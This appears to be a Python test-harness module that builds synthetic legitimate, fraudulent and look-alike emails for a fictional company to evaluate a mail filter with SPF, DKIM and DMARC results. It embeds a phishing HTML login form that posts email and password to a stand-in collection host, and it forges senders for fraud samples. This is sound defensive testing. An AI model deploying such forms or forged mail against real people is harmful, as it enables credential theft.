"""Reads the month's YAML files, and turns each entry into a message and its envelope.

The company is Ningbo Mingzhou Lighting: 15 staff, with 15 regular suppliers and customers. All
names are made up. Domains are under `.example`, but for free mailboxes, and `.test` stands for
"another suffix". The company publishes DMARC with p=none, so forged mail reaches the filter.

The rules were chosen on `train`. `test` is written apart from them, and is only for measuring.

    id          starts with o for outgoing mail, f for a fraud and g for a good look-alike
    kind, day   what it is, and the day of the month
    from, to, subject, reply_to, text     `[words](address)` in the text makes a link in HTML
    login       the user who sent it; without one, it came from outside
    envelope    the envelope sender, if it is not the From address
    checks      the outcomes of SPF, DKIM and DMARC
    answers     the outgoing message that it replies to
    returns     the outgoing message that it bounces, as a report (RFC 3464)
    quotes      the same, for a bounce in plain text
    list        the address of the mailing list that passed it on
    header      one further header field
    attachment  a file name: a PDF with only a title, or an HTML login form
    invitation  whether it has a calendar part
"""

import hashlib
import html
import re
from datetime import datetime, timedelta, timezone
from email import message_from_bytes, message_from_string, policy
from email.message import EmailMessage
from email.utils import format_datetime, formataddr, parseaddr
from functools import cache
from pathlib import Path

import yaml

from harness.hostile_files import pdf

MAIL_SERVER = "mx.mingzhou-lighting.example"
_START = datetime.now(timezone(timedelta(hours=8))) - timedelta(days=31)
_LINK = re.compile(r"\[([^]]+)\]\((http[^)]+)\)")
_LOGIN_FORM = """<html><body><form method="post" action="https://collect.formpost.example/p">
<input name="email"><input name="password" type="password"><input type="submit">
</form></body></html>
"""


@cache
def read(name):
    """The entries of `outgoing`, `train` or `test`, by id."""
    entries = yaml.safe_load(Path(__file__).with_name(f"{name}.yaml").read_bytes())
    return {entry["id"]: entry for entry in entries}


def envelope(entry):
    """The request headers for /checkv2."""
    fields = {"IP": _client(entry), "From": f"<{_sender(entry)}>", "Rcpt": entry["to"]}
    return fields | ({"User": entry["login"]} if "login" in entry else {})


def compose(entry, with_results=False):
    """The message as the filter gets it, with the server's Authentication-Results or without."""
    message = EmailMessage(policy.SMTP.clone(refold_source="none"))
    if with_results and "checks" in entry:
        message["Authentication-Results"] = _results(entry)
    for name, value in _fields(entry):
        message[name] = value
    # Python's own folding can put a space into the middle of a long Chinese name.
    message.set_raw("From", formataddr(parseaddr(entry["from"])))
    text = _text(entry)
    message.set_content(_LINK.sub(r"\1 <\2>", text))
    if _LINK.search(text):
        page = _LINK.sub(r'<a href="\2">\1</a>', html.escape(text)).replace("\n", "<br>\n")
        message.add_alternative(f"<html><body>{page}</body></html>", subtype="html")
    if entry.get("invitation"):
        message.add_alternative(_invitation(entry), "calendar", params={"method": "REQUEST"})
    if (name := entry.get("attachment", "")).endswith(".html"):
        message.add_attachment(_LOGIN_FORM, subtype="html", filename=name)
    elif name:
        page = b"BT /F 12 Tf 72 720 Td (Document %b) Tj ET" % _digest(entry["id"])[:6].encode()
        message.add_attachment(pdf(page), "application", "pdf", filename=name)
    if "returns" in entry:
        _make_report(message, read("outgoing")[entry["returns"]])
    return message.as_bytes()


def _fields(entry):
    date = _date(entry)
    protocol = "ESMTPSA" if "login" in entry else "ESMTPS"
    client = f"mail.{_domain(_sender(entry) or _author(entry))} ([{_client(entry)}])"
    yield "Received", f"from {client} by {MAIL_SERVER} (Postfix) with {protocol}; {date}"
    yield "To", entry.get("list", entry["to"])
    yield "Subject", entry["subject"]
    yield "Date", date
    yield "Message-ID", _message_id(entry)
    if reply_to := entry.get("reply_to", entry.get("list")):
        yield "Reply-To", reply_to
    if "answers" in entry:
        for name in ("In-Reply-To", "References"):
            yield name, _message_id(read("outgoing")[entry["answers"]])
    if address := entry.get("list"):
        yield "Sender", _sender(entry)
        yield "Precedence", "list"
        yield "List-Id", f"<{address.replace('@', '.')}>"
        yield "List-Post", f"<mailto:{address}>"
        yield "List-Unsubscribe", f"<mailto:{address.replace('@', '-leave@')}>"
    if "header" in entry:
        yield entry["header"].split(": ", 1)


def _text(entry):
    text = entry["text"]
    if "answers" in entry and _sender(entry):
        ours = read("outgoing")[entry["answers"]]
        quoted = re.sub("(?m)^", "> ", ours["text"])
        return f"{text}\n\nOn {_date(ours)}, {ours['from']} wrote:\n{quoted}"
    if "quotes" in entry:
        copy = compose(read("outgoing")[entry["quotes"]]).decode().replace("\r\n", "\n")
        return f"{text}\n\n--- Below this line is a copy of the message.\n\n{copy}"
    return text


def _invitation(entry):
    start = _START + timedelta(days=entry["day"] + 2)
    return (
        "BEGIN:VCALENDAR\nVERSION:2.0\nPRODID:-//Calendar//EN\nMETHOD:REQUEST\nBEGIN:VEVENT\n"
        f"UID:{_digest(entry['id'])}\nDTSTART:{start:%Y%m%d}T070000Z\nSUMMARY:{entry['subject']}\n"
        f"ORGANIZER:mailto:{parseaddr(entry.get('reply_to', entry['from']))[1]}\n"
        f"ATTENDEE;RSVP=TRUE:mailto:{entry['to']}\nEND:VEVENT\nEND:VCALENDAR\n"
    )


def _make_report(message, ours):
    message.make_mixed()
    status = (
        f"Content-Type: message/delivery-status\n\nReporting-MTA: dns; mail.{_domain(ours['to'])}\n"
        f"\nFinal-Recipient: rfc822; {ours['to']}\nAction: failed\nStatus: 5.0.0\n"
    )
    message.attach(message_from_string(status, policy=policy.SMTP))
    message.add_attachment(message_from_bytes(compose(ours), policy=policy.SMTP))
    message.replace_header("Content-Type", "multipart/report; report-type=delivery-status")


def _results(entry):
    spf, dkim, dmarc = entry["checks"].split()
    author, sender = _domain(_author(entry)), _domain(_sender(entry))
    # If DKIM passes and DMARC does not, the signature is that of the service that sent it.
    signer = sender if dkim == "pass" and dmarc != "pass" else author
    checked = f"smtp.mailfrom={sender}" if sender else f"smtp.helo=mail.{author}"
    signed = "" if dkim == "none" else f" header.d={signer}"
    return (
        f"{MAIL_SERVER}; spf={spf} {checked}; dkim={dkim}{signed}; "
        f"dmarc={dmarc} header.from={author}"
    )


def _client(entry):
    """Staff share the office's address, and each domain has one server that passes SPF."""
    if "login" in entry:
        return "192.0.2.10"
    if "fail" in entry["checks"].split()[0]:
        return f"198.51.100.{int(_digest(entry['id']), 16) % 254 + 1}"
    return f"203.0.113.{int(_digest(_domain(_sender(entry))), 16) % 254 + 1}"


def _author(entry):
    return parseaddr(entry["from"])[1]


def _sender(entry):
    return entry.get("envelope", _author(entry))


def _domain(address):
    return address.rpartition("@")[2]


def _date(entry):
    return format_datetime(_START + timedelta(days=entry["day"]))


def _message_id(entry):
    return f"<{_digest(entry['id'])}@{_domain(_author(entry))}>"


def _digest(text):
    return hashlib.sha256(text.encode()).hexdigest()[:20]
